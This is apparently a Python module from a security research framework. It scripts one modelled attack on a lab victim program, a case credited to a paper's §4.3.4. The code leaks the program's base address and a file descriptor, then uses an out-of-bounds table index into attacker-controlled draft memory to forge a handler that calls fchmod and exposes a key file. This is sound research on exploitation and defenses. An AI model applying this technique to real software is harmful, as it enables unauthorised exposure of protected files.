"""Reaches a system call that the program never makes, but that its library has a wrapper for.

This is the second case of Jelesnianski's §4.3.4. It overwrites nothing: an index past the table of
handlers selects a row that the attacker has typed into the draft.
"""

from rewritelab.attacks.foothold import call_handler, leak_the_base
from rewritelab.attacks.model import Attack, Attacker, Goal
from rewritelab.attacks.victims.publisher import CONTEXT, PUBLIC, PUBLISHER, VARIABLE


def _run(attacker: Attacker) -> None:
    target = leak_the_base(attacker)
    image = target.image

    with attacker.attempting("leak the descriptor"):
        *_, key = CONTEXT.unpack(target.read(image.address("context"), CONTEXT.size))
    attacker.did("leak the descriptor", f"the key is open as descriptor {key}")

    table = image.address("variables")
    index = -((table - image.address("draft")) // VARIABLE.size)
    target.write(table + index * VARIABLE.size, VARIABLE.pack(image.address("fchmod"), key, PUBLIC))
    attacker.did("forge a handler", f"row {index} lies in the draft: fchmod({key}, {PUBLIC:#o})")

    call_handler(attacker, target, index)


ATTACK = Attack(
    "syscall-unused",
    "system calls",
    "reaches a system call that the program never makes",
    PUBLISHER,
    Goal.EXPOSE,
    _run,
    trials=1,
)
